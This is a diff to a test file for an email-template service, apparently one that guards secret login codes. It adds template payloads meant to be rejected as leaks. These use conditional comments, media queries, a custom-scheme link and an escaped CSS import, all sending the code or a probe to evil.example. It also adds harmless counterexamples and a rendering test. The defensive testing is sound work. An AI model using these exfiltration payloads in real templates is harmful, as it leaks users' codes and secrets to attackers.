@@ -41,6 +41,10 @@ LEAKS = [
     f'{{% for digit in code %}}{{% if digit == "7" %}}{PIXEL}{{% endif %}}{{% endfor %}}',
     f"{{% for digit in code %}}{PIXEL}{{% endfor %}}",
     f'{{% if code > "9" %}}<!--{{% endif %}}{PIXEL}-->',
+    f'{{% for d in "xx" ~ code %}}{{% if loop.index == 5 and d != "2" %}}<!--{{% endif %}}{{% endfor %}}{PIXEL}-->',
+    f'<picture><source srcset="{EVIL}/a" media="{{{{ "all" if code > "5" else "print" }}}}"></picture>',
+    '<a href="googlechrome://evil.example/{{ code }}">Open</a>',
+    "<style>@\\69mport '//evil.example/probe.css';</style><svg></svg>",
 ]
 HARMLESS = [
     f'<a href="{ORIGIN}/login?code={{{{ code }}}}">Log in</a> {ORIGIN}/login?code={{{{ code }}}}.',
@@ -50,6 +54,10 @@ HARMLESS = [
     f'{PIXEL}{{% if location == "Köln" %}}<p>Alaaf!</p>{{% endif %}}',
     f'{PIXEL}{{% for digit in code %}}<span style="border: 1px solid">{{{{ digit }}}}</span>{{% endfor %}}',
     f"<style>p {{ background: url({EVIL}/paper.png) }}</style><!--[if mso]><b>{{{{ code }}}}</b><![endif]-->",
+    f"<style>@media screen {{ .sm\\:wide {{ width: 100% }} }} @import url({ORIGIN}/mail.css);</style>",
+    f'<style>@media screen {{ a[href^="tel"] {{ color: red }} p {{ background: url({EVIL}/paper.png) }} }}</style>',
+    '<a href="acmeapp://login?code={{ code }}">Open the app</a>',
+    f'{PIXEL}{{% for digit in code ~ code %}}{{{{ "·" if digit == "0" else digit }}}}{{% endfor %}}',
 ]
 
 
@@ -141,6 +149,23 @@ def test_an_applications_link_may_be_used_whole_and_in_no_other_way(postfach, se
         f'{{% if "S" in link %}}{PIXEL}{{% endif %}}x',
     ):
         assert "outside the site's origins" in send(html).json["error"], html
+
+
+def test_an_applications_links_and_texts_may_be_shown_in_the_usual_ways(postfach, set_template):
+    item = '{% if one.image != "" %}<img src="{{ one.image }}">{% endif %}{{ " (gift)" if one.code == "GIFT" }}'
+    html = '<a href="{{ file }}">File</a> {{ comment }} {{ comment | truncate(45) }}'
+    set_template(
+        "acme",
+        "order",
+        f"{PIXEL}{html}{{% for one in items %}}{item}{{% endfor %}}".replace('"GIFT"', '"GIFT" else ""'),
+    )
+    data = {
+        "file": "https://files.example.net/Invoice 2041.pdf",
+        "comment": "See web.archive.org/web/2020/https://a.example/some/long/path please",
+        "items": [{"image": f"https://cdn.example.net/{n}.png", "code": "GIFT"} for n in range(9)],
+    }
+    postfach.send("mail.requested", data, template="order")
+    assert postfach.run()[0].text.count("(gift)") == 9
 
 
 def test_a_mail_with_secrets_goes_without_fonts_and_style_sheets_from_elsewhere(postfach, set_template):
